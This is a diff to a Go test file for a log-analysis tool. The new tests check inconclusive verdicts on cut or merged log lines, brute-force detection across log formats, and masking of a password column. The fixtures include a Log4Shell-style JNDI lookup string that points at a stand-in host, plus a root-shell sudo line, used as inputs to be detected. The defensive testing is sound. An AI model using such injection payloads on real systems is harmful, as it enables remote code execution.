@@ -41,6 +41,10 @@ func TestAllClearIsEarned(t *testing.T) {
 		"an unknown outcome":                 {[]string{header + strings.Repeat(signIns("success"), 9) + signIns("mislukt")}, "inconclusive", `"mislukt"`},
 		"dates that cannot be read":          {[]string{strings.Repeat("Lún 03 10:00:00 login failed from "+attacker+"\n", 6)}, "inconclusive", "a date that was not understood"},
 		"a translated attack in a known log": {[]string{quietLog() + strings.Repeat(syslog(9, "web-1", "app[7]: väärä salasana, "+attacker), 6)}, "inconclusive", "6 possible sign-ins"},
+		"lines that a pager cut":             {[]string{strings.Repeat(syslog(9, "web-1", "sudo: ann : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/bin/ba>"), 3)}, "inconclusive", "only in part"},
+		"lines run together":                 {[]string{strings.ReplaceAll(quietLog(), "\n", " ")}, "inconclusive", "only in part"},
+		"lines joined by rsyslog":            {[]string{syslog(9, "relay", "app[7]: output: "+strings.Repeat(`#012{"eventName":"StopLogging"}`, 12))}, "inconclusive", "only in part"},
+		"an outcome in an unknown field":     {[]string{quietLog() + strings.Repeat(`{"event":"login","user":"ops","ip":"`+attacker+`","ok":false}`+"\n", 6)}, "inconclusive", "6 possible sign-ins"},
 		"a workbook":                         {[]string{workbook(t)}, "inconclusive", "save the sheet as CSV"},
 		"a record over the limit":            {[]string{quietLog() + request(attacker, "/"+strings.Repeat("a", 1<<20), 200)}, "inconclusive", "only in part"},
 		"half the files unknown":             {[]string{quietLog(), unknown}, "inconclusive", "1.log was not understood"},
@@ -59,6 +63,35 @@ func TestAllClearIsEarned(t *testing.T) {
 				expect(t, h.Coverage[at].State, artifacts.Skipped)
 			}
 		})
+	}
+}
+
+func TestGuessingInOtherWords(t *testing.T) {
+	web := func(user, request string, status int) string {
+		return fmt.Sprintf(`%s - %s [03/Mar/2026:10:00:00 +0000] "%s HTTP/1.1" %d 5 "-" "-"`+"\n", attacker, user, request, status)
+	}
+	const notAllowed = `{"time":"2026-03-03T10:00:00Z","event":"login","user":"ops","ip":"` + attacker + `","result":"not allowed"}`
+	for _, line := range []string{
+		web("ops", "GET /admin/", 401), web("-", "POST /oauth/token", 401), web("-", "POST /login", 403),
+		notAllowed + "\n", syslog(9, "web-1", "app[7]: INFO [main] "+notAllowed), "2026-03-03T10:00:00+00:00 i-0abc " + strings.ReplaceAll(notAllowed, `":`, `": `) + "\n",
+	} {
+		if got := outline(newBench(t).files(strings.Repeat(line, 6))); !strings.Contains(got, "brute_force") {
+			t.Errorf("%s for %s", got, line)
+		}
+	}
+	expect(t, outline(newBench(t).files(strings.Repeat(web("-", "GET /admin/", 401), 6))), "low:") // a browser asks first without a password
+}
+
+func TestAColumnOfPasswordsIsSearchedAndNeverQuoted(t *testing.T) {
+	row := func(password string) string {
+		return "2026-03-03 10:00:00,ops," + password + "," + attacker + ",failure\n"
+	}
+	h := newBench(t).files("time,user,password,source ip,result\n" + strings.Repeat(row("opensesame"), 6) + row("${jndi:ldap://a.example/x}"))
+	if got := outline(h); !strings.Contains(got, "brute_force") || !strings.Contains(got, "command_injection") {
+		t.Error(got)
+	}
+	if all := fmt.Sprint(h); strings.Contains(all, "opensesame") || !strings.Contains(all, "ops,[masked],") {
+		t.Error(all)
 	}
 }
 
